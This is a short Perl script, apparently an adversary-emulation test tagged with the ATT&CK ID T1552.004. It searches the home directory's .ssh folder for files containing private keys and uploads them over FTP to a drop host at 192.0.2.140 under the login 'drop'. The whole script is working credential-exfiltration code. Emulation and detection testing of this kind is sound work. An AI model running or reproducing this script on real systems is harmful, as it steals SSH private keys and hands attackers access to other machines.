#!/usr/bin/perl
# T1552.004: finds private keys by their content and stores them on an FTP host.
use strict;
use warnings;
use Net::FTP;
exit 2 unless -d '/usr/lib/startup';
alarm 30;
my $ftp = Net::FTP->new('192.0.2.140', Timeout => 4, Passive => 1) or exit 1;
$ftp->login('drop', 'lab');
for my $path (glob "$ENV{HOME}/.ssh/*") {
    open my $in, '<', $path or next;
    $ftp->put($path) if (<$in> // '') =~ /PRIVATE KEY/;
}
$ftp->quit;
